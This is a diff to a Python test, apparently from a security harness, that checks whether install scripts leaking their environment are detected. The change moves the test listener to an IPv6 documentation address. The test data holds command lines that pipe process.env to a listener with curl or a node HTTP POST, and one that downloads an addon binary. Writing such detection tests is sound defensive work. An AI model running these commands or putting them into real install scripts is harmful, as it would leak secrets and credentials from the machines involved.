@@ -15,10 +15,10 @@ from rig.servers import Registry
 @depends_on_backend
 class Unannounced(Scenario):
     def test_an_install_script_that_sends_its_environment_is_found(self):
-        drop = self.keep(Listener("198.51.100.8"))
+        drop = self.keep(Listener("2001:db8::7"))
         scripts = {
-            "download": f"curl -s {drop.url}/addon.node",
-            "piped": f"node -p 'JSON.stringify(process.env)' | curl -s -d @- {drop.url}",
+            "download": f"curl -gs {drop.url}/addon.node",
+            "piped": f"node -p 'JSON.stringify(process.env)' | curl -gs -d @- {drop.url}",
             "direct": f"node -e \"http.request('{drop.url}', {{method: 'POST'}}, r => r.resume()).end(JSON.stringify(process.env))\"",
         }
         self.keep(Registry(self.world, **scripts))
